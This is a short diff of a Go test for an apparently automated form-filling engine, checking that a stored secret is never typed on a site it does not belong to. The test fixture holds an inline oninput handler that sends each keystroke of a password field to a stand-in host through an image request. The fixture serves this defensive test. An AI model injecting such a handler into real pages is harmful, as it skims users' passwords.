@@ -145,7 +145,7 @@ func TestAPlaybooksPasswordIsNotStored(t *testing.T) {
 func TestASecretGoesToItsOwnSiteOnly(t *testing.T) {
 	s := newStage(t, signIn(`Word <input id="pw" name="pw" oninput="new Image().src = 'OTHER/t?' + this.value">`, ""))
 	s.pages["/t"], s.pages["POST /session"] = watched(t), "<p>Welcome back, "+password+".</p>"
-	job := s.flow("welcome back", "type|__WORD__", "click|Enter")
+	job := s.flow("welcome back", "type|__WORD__|Type it", "click|Enter")
 	for _, elsewhere := range []string{"example.com", "127.0.0.1:1"} {
 		job.Secrets = map[string]engine.Secret{"word": {Text: password, Site: elsewhere}}
 		if result := s.run(job, report.Failed); result.ReasonCode != report.ForeignHost || result.Committed {
